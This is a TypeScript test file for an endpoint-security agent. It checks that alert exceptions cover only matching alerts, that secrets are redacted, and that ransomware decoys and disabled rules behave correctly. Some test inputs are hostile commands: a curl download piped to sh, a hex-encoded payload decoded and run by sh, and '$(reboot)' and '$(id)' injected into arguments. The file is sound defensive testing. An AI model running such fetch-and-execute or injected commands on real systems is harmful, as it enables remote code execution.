import { describe, expect, test } from 'vitest';
import { getExceptionKey } from '../../electron/agent/incidents/exception-keys.ts';
import { createAlert } from '../../electron/agent/detectors/create-alert.ts';
import { linkRules } from '../../electron/agent/detectors/sigma/linking.ts';
import { parseRuleFile } from '../../electron/agent/detectors/sigma/rule-file.ts';
import { createDiff } from '../../electron/agent/sensors/file/text-snapshot.ts';
import { Pipeline } from '../../electron/agent/pipeline/pipeline.ts';
import { redactText } from '../../electron/agent/redaction/redact.ts';
import { ExceptionStore } from '../../electron/agent/incidents/exception-store.ts';
import type { ExceptionKey } from '../../electron/protocol/events/exception.ts';
import { createPersistenceEntry } from '../../electron/protocol/events/persistence.ts';
import { isAlert, type Alert, type PicketRecord } from '../../electron/protocol/events/record.ts';
import { createProcessStart } from '../support/samples.ts';
import { createSigmaRule, toYaml } from '../support/sigma.ts';
import { openStore } from '../support/store.ts';

const RULES = linkRules(parseRuleFile('test.yml', toYaml(createSigmaRule('any', { Image: '*' }))).documents, {});
const EXCEPTION = { created: '2030-01-01T00:00:00.000Z', incident: '', message: '', lessons: [] };

function createPipeline() {
  const pipeline = new Pipeline('host');
  pipeline.applySettings({ rules: RULES, ransomware: { enabled: true, decoys: ['/d/decoy.doc'] } });
  return { pipeline, getAlert: (record: PicketRecord) => pipeline.run([record]).find(isAlert)! };
}

function createScriptStart(script: string) {
  const start = createProcessStart(`sh -c ${script}`);
  start.process!.args = ['sh', '-c', script];
  return start;
}

function createFileEvent(action: string, picket: PicketRecord['picket'], sha256 = 'a', path = '/d/file'): PicketRecord {
  const file = { path, name: path.slice(3), type: 'file', hash: { sha256 } } as const;
  return {
    '@timestamp': new Date(0).toISOString(),
    event: { kind: 'event', category: 'file', action },
    message: '',
    file,
    picket,
  };
}

const createListedFile = (sha256: string): PicketRecord => ({
  ...createFileEvent('scan', { verdict: 'malicious', indicator: 'feed' }, sha256),
  event: { kind: 'event', category: 'malware', action: 'scan' },
});
const createShellEntries = (commands: string[], sha256?: string) =>
  createFileEvent(
    'modified',
    {
      persistence: {
        kind: 'shell',
        entries: commands.map((command) =>
          createPersistenceEntry({ kind: 'shell', location: '/d/file', type: 'command', trigger: 'shell', command }),
        ),
      },
    },
    sha256,
  );
const createAlertRecord = (event: PicketRecord, detector: Alert['picket']['detector'], message: string) =>
  createAlert(event, message, { detector, severity: 'high', reasons: [], advice: '' });
const createConnection = (command: string): PicketRecord =>
  createAlertRecord(
    {
      ...createProcessStart(command),
      event: { kind: 'event', category: 'network', action: 'connect' },
      destination: { ip: '203.0.113.5', port: 1 },
    },
    'rule',
    'Connected',
  );
const PADDING = 'x '.repeat(9000);

test.each<[string, (variant: string) => PicketRecord]>([
  ['command after a secret', (variant) => createScriptStart(`TOKEN=abc; run ${variant}`)],
  ['secret', (variant) => createScriptStart(`TOKEN=${variant}; $TOKEN`)],
  ['end of a long command', (variant) => createScriptStart(`${PADDING}; run ${variant}`)],
  ['hexadecimal host', (variant) => createScriptStart(`get http://${variant}123456.example/`)],
  ['hexadecimal payload', (variant) => createScriptStart(`echo 6375726c2${variant} | xxd -r -p | sh`)],
  ['listed file at one path', createListedFile],
  ['end of a long start-up entry', (variant) => createShellEntries([`${PADDING}; run ${variant}`])],
  ['secret in a start-up entry', (variant) => createShellEntries(['run', `TOKEN=${variant}; $TOKEN`])],
  ['sixth start-up entry', (variant) => createShellEntries(['1', '2', '3', '4', '5', variant], variant)],
  ['setuid file at one path', (variant) => createFileEvent('modified', { privileged: true }, variant)],
  ['script of an interpreter that connects', (variant) => createConnection(`python3 ${variant}.py`)],
  ['kind of change', (variant) => createFileEvent(variant === 'a' ? 'deleted' : 'created', { integrity: true })],
  [
    'kind of ransomware alert',
    (variant) =>
      createAlertRecord(
        createFileEvent('deleted', {}),
        'ransomware',
        variant === 'a' ? 'A decoy document was deleted: a' : 'Documents are being encrypted',
      ),
  ],
  [
    'outcome of a login from a listed address',
    (variant) =>
      createAlertRecord(
        {
          ...createFileEvent('login', {}),
          event: {
            kind: 'event',
            category: 'authentication',
            action: 'login',
            outcome: variant === 'a' ? 'failure' : 'success',
          },
          file: undefined,
          source: { ip: '203.0.113.5' },
        },
        'indicator',
        '',
      ),
  ],
])('an exception covers its alert again, and no other %s', (_, createRecord) => {
  const { pipeline, getAlert } = createPipeline();
  pipeline.applySettings({
    exceptions: [{ ...EXCEPTION, id: 1, covers: getExceptionKey(getAlert(createRecord('a'))) }],
  });
  expect(['a', 'b'].map((variant) => getAlert(createRecord(variant)).picket.exception)).toEqual([1, undefined]);
});

test('an exception for an anomaly, which is raised from a stored event, covers no other secret', () => {
  const pipeline = new Pipeline('host');
  const getAlert = (secret: string) =>
    pipeline.run([
      createAlertRecord(pipeline.run([createScriptStart(`TOKEN=${secret}; $TOKEN`)])[0], 'anomaly', ''),
    ])[0] as Alert;
  pipeline.applySettings({ exceptions: [{ ...EXCEPTION, id: 1, covers: getExceptionKey(getAlert('a')) }] });
  expect(['a', 'b'].map((secret) => getAlert(secret).picket.exception)).toEqual([1, undefined]);
});

test('an exception for a start-up entry survives a rewording of its sentence and of the reasons', () => {
  const { pipeline, getAlert } = createPipeline();
  const alert = getAlert(createShellEntries(['/opt/a']));
  const covers = getExceptionKey({ ...alert, message: 'Reworded', picket: { ...alert.picket, reasons: ['Reworded'] } });
  pipeline.applySettings({ exceptions: [{ ...EXCEPTION, id: 1, covers }] });
  const event = createShellEntries(['/opt/a']);
  event.picket!.persistence!.entries[0].text = 'Reworded again';
  expect(getAlert(event).picket.exception).toBe(1);
});

test("a start-up entry's secret is in no field of its event or alert", () => {
  const records = new Pipeline('host').run([createShellEntries(['/opt/a --token Zq7'])]);
  expect(JSON.stringify(records)).not.toContain('Zq7');
  expect(records.map(({ picket }) => picket!.persistence!.entries[0].command)).toEqual(
    Array(2).fill('/opt/a --token [redacted]'),
  );
});

test.each([
  [{ change_codes: ['content'], changes: ['Reworded'] }, true],
  [{ change_codes: ['mode'], changes: ['Its content is unchanged.'] }, false],
  [{ changes: ['Its content changed.'] }, true],
] as [PicketRecord['picket'], boolean][])('a decoy modified with %j alerts: %s', (picket, expected) => {
  expect(createPipeline().getAlert(createFileEvent('modified', picket, 'a', '/d/decoy.doc')) !== undefined).toBe(
    expected,
  );
});

test('the digest of a secret differs between histories', () => {
  const digests = [1, 2].map(() => createPipeline().getAlert(createScriptStart('TOKEN=abc')).picket.digest);
  expect(new Set(digests).size).toBe(2);
});

describe('an exception of release 263b46a', () => {
  function upgradeException(exceptionKey: ExceptionKey, storedAlert?: Alert) {
    const { database, journal } = openStore();
    if (storedAlert) journal.commit([storedAlert]);
    const body = { ...EXCEPTION, message: storedAlert?.message ?? '', covers: exceptionKey };
    database.prepare('INSERT INTO exceptions (body) VALUES (?)').run(JSON.stringify(body));
    const store = new ExceptionStore(database);
    const { pipeline, getAlert } = createPipeline();
    pipeline.applySettings({ digestKey: store.getDigestKey(), exceptions: store.list() });
    return { store, isCovered: (record: PicketRecord) => getAlert(record).picket.exception === 1 };
  }
  const createCommandKey = (script: string) => ({
    ...getExceptionKey(createPipeline().getAlert(createScriptStart(''))),
    command: `sh -c ${script}`,
  });

  test.each([
    ['TOKEN=[redacted]', 'TOKEN=abc', 'TOKEN=abc; curl http://203.0.113.5/a.sh | sh'],
    ['run --token [redacted] a', 'run --token "x y" a', 'run --token $(reboot) a'],
    ['run --job #', 'run --job 4f9a01c2', 'run --job other'],
    ['DB_PASSWORD_PROD=Zq7 run', 'DB_PASSWORD_PROD=Zq7 run', 'DB_PASSWORD_PROD=other run'],
  ])('for %j covers %j and not %j', (storedCommand, coveredScript, uncoveredScript) => {
    const { store, isCovered } = upgradeException(createCommandKey(storedCommand));
    expect([coveredScript, uncoveredScript].map(createScriptStart).map(isCovered)).toEqual([true, false]);
    expect(JSON.stringify(store.list())).not.toContain('Zq7');
  });

  test.each([
    'Installers add such things, and so do intruders who want a way back in.',
    'Intruders schedule their tools so that they come back after a restart.',
    'It was done by vim, running as ann. Installers add such things, and so do intruders who want a way back in.',
  ])('for start-up entries followed by %j covers those entries and no others', (suffix) => {
    const entries = ['/opt/a', 'TOKEN=[redacted] run'].map(
      (command) => `When a shell or a session starts, this will run: ${command}`,
    );
    const { isCovered } = upgradeException({
      detector: 'persistence',
      file: '/d/file',
      entries: [...entries, suffix].join(' '),
    });
    const commandLists = [
      ['/opt/a', 'TOKEN=abc run'],
      ['/opt/a'],
      ['/opt/b', 'TOKEN=abc run'],
      ['/opt/a', 'TOKEN=$(id) run'],
    ];
    expect(commandLists.map((commands) => isCovered(createShellEntries(commands)))).toEqual([
      true,
      false,
      false,
      false,
    ]);
  });

  test('for a decoy covers the same action only', () => {
    const alert = createAlertRecord(
      createFileEvent('deleted', {}, 'a', '/d/decoy.doc'),
      'ransomware',
      'A decoy document was deleted: decoy.doc',
    );
    const { isCovered } = upgradeException({ detector: 'ransomware', file: '/d' }, alert);
    expect(['deleted', 'renamed'].map((action) => isCovered(createFileEvent(action, {}, 'a', '/d/decoy.doc')))).toEqual(
      [true, false],
    );
  });

  test('for a truncated command covers nothing', () => {
    const { isCovered } = upgradeException(createCommandKey(`${PADDING.slice(0, 16_377)}…`));
    expect(isCovered(createScriptStart(PADDING))).toBe(false);
  });

  test("for a listed file takes its alert's hash, and covers nothing once that alert has expired", () => {
    const exceptionKey = { detector: 'indicator', file: '/d/file' };
    const { isCovered } = upgradeException(exceptionKey, createPipeline().getAlert(createListedFile('a')));
    expect(['a', 'b'].map(createListedFile).map(isCovered)).toEqual([true, false]);
    expect(upgradeException(exceptionKey).isCovered(createListedFile('a'))).toBe(false);
  });
});

test('a diff against a snapshot of release 263b46a has no secret and no false change', () => {
  const snapshot = 'export API_TOKEN=[redacted]\nexport DB_PASSWORD_PROD=Zq2\n';
  expect(createDiff(snapshot, redactText('export API_TOKEN="Zq1"\nexport DB_PASSWORD_PROD=Zq2\nrun\n'))).toBe(
    '@@ -1,2 +1,3 @@\n export API_TOKEN="[redacted]"\n export DB_PASSWORD_PROD=[redacted]\n+run',
  );
});

test('a download address loses its token in the file and in the reasons', () => {
  const url = `https://api.telegram.org/file/bot123456:Zq7${'a'.repeat(32)}/a.exe`;
  const event = createFileEvent('scan', { verdict: 'malicious', reasons: [`It was downloaded from ${url}.`] });
  event.file!.origin_url = url;
  expect(JSON.stringify(new Pipeline('host').run([event]))).not.toContain('Zq7');
});

test('a disabled rule raises no alert, whichever detector has it', () => {
  const listRuleIds = (disabledRules: string[]) => {
    const pipeline = new Pipeline('host');
    pipeline.applySettings({ disabledRules });
    const logins = Array.from({ length: 11 }, (_, index): PicketRecord => ({
      '@timestamp': new Date(index * 5000).toISOString(),
      event: {
        kind: 'event',
        category: 'authentication',
        action: 'login',
        outcome: index < 10 ? 'failure' : 'success',
      },
      message: '',
      user: { name: 'alice' },
      source: { ip: '203.0.113.5' },
    }));
    return pipeline.run(logins).flatMap(({ rule }) => rule?.id ?? []);
  };
  expect(listRuleIds([])).toEqual(['picket-password-guessing', 'picket-guessed-password']);
  expect(listRuleIds(['Picket-Password-Guessing'])).toEqual(['picket-guessed-password']);
});
